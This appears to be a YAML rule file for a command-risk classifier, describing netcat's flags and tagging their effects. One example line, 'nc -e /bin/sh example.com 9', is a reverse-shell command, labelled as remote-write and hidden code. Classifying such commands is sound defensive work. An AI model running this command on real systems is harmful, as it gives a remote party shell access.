about: Connect to, or listen on, a port
aliases: [netcat, ncat]
effects: [remote-write]
switches: -h -4 -6 -n -u -v -z -k -N -d
options: -w -p -q -i -s -G
flags:
  -l: {effects: [system], operands: [text...]}
  -e|--exec: code
  -c|--sh-exec: code
  -o: write
operands: [host, text...]
examples:
  nc -zv localhost 5432: remote-write
  nc -e /bin/sh example.com 9: remote-write hidden-code
